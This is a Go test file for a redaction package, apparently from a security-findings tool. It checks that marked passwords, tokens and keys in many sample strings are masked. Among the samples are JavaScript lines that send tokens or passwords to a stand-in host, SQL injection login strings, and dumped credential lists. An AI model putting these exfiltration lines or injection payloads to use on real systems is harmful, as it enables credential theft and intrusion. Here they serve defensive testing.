package redact

import (
	"math/rand/v2"
	"strings"
	"testing"

	"github.com/findingsync/findingsync/internal/model"
)

// As in samples, what is between « and » must be redacted, and all else must stay.
var forms = map[string][]string{
	"code": {
		`fetch("/c?token="+localStorage.getItem("jwt"))`,
		`new Image().src='//x.example/?token='+sessionStorage.t+'&u='+user; go("?secret=" + s + "&a")`,
		`location = "//x.example/?password=" + encodeURIComponent(pw); $u = 'token='.$t.'&a';`,
		"fetch(`/c?token=${localStorage.getItem('jwt')}`)",
		"def call(path, token=None):",
		"def f(password=None, api_key=False, secret: str = None):",
		`connect(user=u, password=db_password, token=token)`,
		`User(password=hash_pw(body["password"])); x.token=getToken(); secret=os.environ["KEY"]`,
		`token=secrets.token_hex(32) password=req.body.password api_key=cfg.apiKey;`,
		"token = resp.json()['token']\npassword = new_password\nsecret = process.env.JWT\npassword: str\n",
		`print("token=", token, "done"); log("password=%s" % pw, "secret={}".format(s))`,
		`fields = ["user", "password", "address2"]; row.get("password"), "other123"`,
		`TOKEN=$(curl -s /login | jq -r .token); headers = {"Authorization": f"Bearer {tokens['a']}"}`,
		`sql = "... WHERE password='" + req.body.password + "' AND token='#{params[:token]}'"`,
		`if (password === confirm) login(user, password); jwt.sign(claims, key, "HS256")`,
		`const token = await getToken(); token=await login()`,
	},
	"placeholders": {
		"Authorization: Bearer [USER_A_TOKEN]",
		"Authorization: Bearer {victim_jwt}\nAuthorization: Bearer {{access token}}\nAuthorization: Bearer <admin's token>",
		`-H "Authorization: Bearer ADMIN_TOKEN" -H "Authorization: Bearer TOKEN_2" -H "X-Api-Key: %API_KEY%"`,
		"Cookie: sid=[stolen session]; csrf=$CSRF_1; a=SESSION_ID",
		`{"password": "NEW_PASSWORD", "token": "paste-token-here", "api_key": "your_api_key", "secret": "[your secret]"}`,
		`password=$env:PW&token=$authToken&secret=${SECRET:-x} {"user": "a'--", "password": "anything"}`,
		"Log in with the password `<password>`, the secret $JWT_SECRET or the PIN XXXX.",
		"Authorization: Bearer eyJ... or Authorization: Bearer <JWT>.",
	},
	"secrets that resemble those": {
		`password=«[Tr0ub4dor3]» password=«{x}9kQ» password=«Sum(2024)mer» password=«$3cretWord» password=«None123»`,
		`{"password": "«+4bc+Def=»", "secret": "«SUPER_SECRET_KEY»", "pwd": "«get(it)»", "token": "«ABCD_EFGH_1234»"}`,
		"password=«john.doe» DB_PASSWORD=«my_password» User(name=ann, password=«swordfish»)",
	},
	"names": {
		`{"passwordRepeat":"«Tr0ub4dor3»"}`,
		`{"password_again":"«a»","PasswordNew":"«b»","passwordconfirmed":"«c»","userPass":"«d»","pw":"«e»","pass2":"«f»"}`,
		"secret_key_base: «abc»\nJWT_SIGNING_KEY=«abc»\nsessionId=«abc»&security_answer=«Rex»&token_value=«abc»",
		`{"db_password_staging": "«k9Lm2xQ»", "password_policy": "nist800-63", "token_type": "jwt2024", "passenger": "ann1990"}`,
		`{"pin": "«4821»", "otp_code": «930211», "reset_pin": "000", "spin": "1234"} ?pin=«123-456-789»&a=1`,
		`POST /change-password {"current": "«Old4ever»", "new": "«Fresh2day»", "repeat": "«Fresh2day»"}`,
		`{"old": "build123", "new": "build124", "key": "item-42"} ?key=«9f8e7d6c5b4a3928»&q=1`,
		`def run(password: str = "«Hunter22»"): SECRET = b"«s3cr3tk»"; if pw == '«Letmein1»': pwd := "«Go4it22»"`,
		`run --admin-pw "«abc»" <passwordText>«abc»</passwordText> user.setPassword("«Hunter22»")`,
		`define('DB_PASSWORD', '«blog_2020»'); {"name":"password","value":"«abc»"} {"passwords": [ "«abc123x»", "«def456y»" ]}`,
		"- name: SMTP_PASSWORD\n  value: «abc»\nServer=db;Password=«abc»;Database=shop",
	},
	"prose": {
		"The admin password '«c0rrect-Horse»' was recovered.",
		"Her password is «Winter24». The password was reset to «Spring25!» and it works.",
		"It signs with a weak secret (`«keyboard»`), and the signing key is “«changeme»”.",
		"The password of the first user is «tiger1234», and the password for `ann` was \"«Lion$King»\".",
		`We cracked passwords such as '«dragon»', '«monkey12»' and '«Qwerty!»', then stopped.`,
		"Recovered passwords:\n- «Autumn23»\n- «Summer22»\n\nNext, see step2b3.",
		"Use «Winter24» as the new password. `«Tiger999»` is the database password.",
		`The passphrase "«correct horse battery»" opens it. The password is «12345678».`,
		"The API key «9f8e7d6c5b4a3928» and the session token `«a1b2c3d4e5f6a7»` still work.",
		"The PIN is «4821», the reset code «930211» was accepted, and the hash is $2b$«10$abcdefghijklmnopqrstuv».",
		"The password hash «5f4dcc3b5aa765d61d8327deb882cf99» is MD5. | Password | «Hunter22» |",
		"It leaked the password, «Hunter22», in a log. The security answer is \"«Rexford»\".",
		"Password for root: «tiger123». Password (plaintext): «Qwerty12». The default password is «admin».",
		"Username: ann, Password: «swordfish»\nLog in as bob (password: «wonderland»), or as cy with pass \"«s3cretpw»\".",
		"The password of user bob is \"«fluffy»\". The secret was found to be `«my_app_secret»`. It cracked to `«sunshine»`.",
		"The token is «" + strings.Repeat("a1B2", 60) + "» and the key `«" + strings.Repeat("c3D4", 60) + "»` works.",
	},
	"harmless prose": {
		"Passwords are hashed with SHA-256 (CWE-916). The secret is 256-bit, the key RS256, the password `bcrypt`.",
		"The password `new_password` field, the secret `JWT_SECRET`, the token `alg` claim and the password 'email' parameter.",
		"Reset the password of tester7, change the password as tester7, or send the token to backend-node-01.",
		"It accepts the password 'a'. We tried the PIN 1000 times, and PINs 0000-9999. A 6-digit PIN is weak.",
		"The password is sent to https://a.example/v2 by ann2@a.example. See the secret in config2.yml or `/etc/app2`.",
		`It answers password: "Wrong password" or the token "expired". The password isn't the user's own.`,
		"Use the password `' OR '1'='1` or the password \"x' OR 1=1--\" to log in.",
		"Drop the password `hash` from it. Secrets: `AWS_SECRET` and `DB_HOST`. After login, fetch order:ORD12345. Log in with the new password: POST /login",
		`{"password": "must be 8 characters or more", "token": "string"}; save({user: user, password: hash, secret: secret})`,
	},
	"logins": {
		"Dumped credentials: ann:«Winter24», bob:«swordfish», and cy_2:«p@ss!».",
		"`1:admin:«root1234»|2:ann:«Winter24»` and then ann@a.example:«Tiger999» as well as root:«let_me_in!»",
		"The default credentials admin/«admin» and guest:«guest» work. Log in with ann / «Winter24!».",
		"Sign in as `ann@a.example` with `«Spr1ng!24»`. We logged in with bob and «Winter24», and log in as cy with HS256 or tester7.",
		"Accounts: `ann` / `«Winter24»`. The credentials 'bob:«hunter22»' and app:«s3cret1»@db:5432 leak.",
		"Log in at db1:5432/app2 as user:tester7 with id:abc123x, see auth.py:12-15, sha256:9f8e7d6c and tester1/tester2.",
		"The password file has root:x:0:0:root:/root:/bin/bash. Credentials (username/password) and admin/user roles.",
		`login("ann", "«swordfish»"); get(url, auth=("bob", "«letmein»")); jwt.sign({a: 1, b: 2}, '«shhh»'); createHmac('sha1', '«abc»')`,
		"mysql -u root -p«toor» db; sshpass -p «abc» ssh a; CREATE USER a IDENTIFIED BY '«abc»'; mysql -p db",
	},
	"tables": {
		"| id | email | password |\n|---|---|---|\n| 1 | a@a.example | «swordfish» |\n| 2 | b@a.example | `«x y»` |\n\n| a | b | c |",
		"+------+--------+\n| user | passwd |\n+------+--------+\n| ann  | «abc»    |\n| bob  | NULL   |",
		"username,password,role\nann,«abc»,admin\nThat is all.",
		"| Field | Rule |\n|---|---|\n| password | none |\n| email | unique |",
	},
	"repeats": {
		`The error quotes "«Winter24»" (not Winter245), so {"password": "«Winter24»"} logs in.`,
		`{"password": "«admin»"} lets admin in.`,
	},
}

func TestFormsOfSecretsAndOfHarmlessText(t *testing.T) {
	for name, group := range forms {
		t.Run(name, func(t *testing.T) {
			for _, sample := range group {
				checkSample(t, mustNew(t, true), sample)
			}
		})
	}
}

func TestSecretFromOneFieldIsTakenOutOfTheOthers(t *testing.T) {
	got := mustNew(t, true).Content(model.Content{Title: "Tokens signed with k3yboard", PoC: `SECRET = "k3yboard"`})
	if want := "Tokens signed with " + redacted; got.Title != want {
		t.Errorf("got %q, want %q", got.Title, want)
	}
}

// splice joins random pieces of samples.
func splice(random *rand.Rand, samples []string) (s string) {
	for range 4 {
		sample := unmark.Replace(samples[random.IntN(len(samples))])
		start := random.IntN(len(sample))
		s += sample[start : start+random.IntN(len(sample)-start+1)]
	}
	return s
}
